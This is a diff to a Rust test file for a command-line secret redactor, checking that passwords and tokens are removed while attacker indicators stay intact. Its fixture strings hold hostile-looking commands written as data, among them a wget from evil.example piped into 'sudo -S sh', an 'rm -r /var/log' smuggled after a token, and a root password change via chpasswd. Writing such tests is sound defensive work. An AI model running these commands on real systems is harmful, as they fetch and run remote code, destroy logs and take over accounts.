@@ -245,7 +245,7 @@ fn secrets_go_from_a_line_that_has_lost_its_quotes() {
 #[test]
 fn a_secret_name_hides_no_indicator() {
     let cases = r#"
-        app --token /tmp/.x/payload --password=./run --secret ~/a --token=stage2.sh
+        app --token /tmp/.x/payload --password=./run --secret ~/a --token=./stage2.sh
         app --token 192.0.2.7 --token [2001:db8::1]:443 --password=evil.example:4444 TOKEN=evil.example/a
         app --token=http://evil.example/a?password=«x» --secret=https://app:«x»@evil.example/a
         app --token sha256:00000000000000000000000000000000000000000000000000000000000000ff
@@ -261,6 +261,64 @@ fn a_secret_name_hides_no_indicator() {
         sh -c §app --token '«x»; rm -r /var/log
         sh -c §echo '«x»\nwget http://evil.example/a' | sudo -S sh
         sh -c §: -----BEGIN PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE»¶/usr/local/bin/payload"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn intruders_commands_stay_whole() {
+    let cases = include_str!("cases/intrusions.txt");
+    assert!(!cases.contains('«'));
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn a_password_that_resembles_an_indicator_goes() {
+    let cases = "
+        mysql --password=«Fake35x.io» --password=«Fake38x.sh» -p«fake.com» --password «fake.example.com»
+        env SECRET_KEY=«Fake15x.de» token=«ghp_Fake34xabcdefghij.txt» DB_PASSWORD=«Fake13x.com» app
+        app --token=«stage2.sh» --token «Fa/ke.sh» --token «Fake.io/x» --token «Fake.io:80» --token «fake.io/x!y»
+        app --password «Fake://x» --password «@fake.py» --password «Fa*ke$.js»
+        curl -u me:«fake.org» --cookie «a=Fake://x» h://h?token=«fake.io» -H §Authorization: Bearer «fake.key»
+        curl -H §Cookie: «next=»https://h.example/a«;sid=FAKE»
+        app --password §«cat & mouse»
+        app --password §«echo and/or fake - 1»
+        psql --password «FAKE» --password=«fake.io»
+        sh -c §echo root:«fake.com» | chpasswd";
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn a_wrapper_runs_a_program_from_any_directory() {
+    let cases = "
+        sudo /opt/mssql-tools/sqlcmd -P «x»
+        sudo -E -u app /opt/redis/src/redis-cli -a «x»
+        nohup src/redis-cli -a «x»
+        env A=1 timeout -s KILL 5 nice -n 5 ../client/mysql -p«x»
+        docker exec -u app db /opt/mssql-tools/sqlcmd -P «x»
+        kubectl -n a exec db -- /opt/redis/redis-cli -a «x»
+        ssh -p 22 file /opt/mysql/mysql -p«x»
+        docker compose exec mail mysql -p«x»
+        sh -c §A=1 src/redis-cli -a «x»; if src/redis-cli -a «x»; then id; fi
+        sh -c §echo root:«x» | sudo -u root /opt/tools/chpas
+        sudo -D /var/lib/mysql rsync -pr /var/lib/mysql -pv b";
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn keys_that_can_be_fields_go_by_their_value() {
+    let cases = r#"
+        env PAGERDUTY_ROUTING_KEY=«FAKE0000» S3_KEY=«FAKE/00x» SEARCH_KEY=«00ff00ff» HASH_KEY=«FAKE00» app
+        curl -d {"routing_key":"«00ff00ff00ff00ff»"} h
+        env ROUTING_KEY=orders S3_KEY=backups/db.tgz SEARCH_KEY=title HASH_KEY=user_id app"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn a_user_without_a_password_is_a_key() {
+    let cases = r#"
+        curl -u «FAKE»: -u«FAKE»: --user=«FAKE»: -su «FAKE»: -u : https://h.example
+        http -a «FAKE»: h.example
+        sh -c §curl -u "$KEY:" -u "me:$(cat /p)" h; smbclient -U guest% //h/a"#;
     check(&Redaction::default(), cases);
 }
 
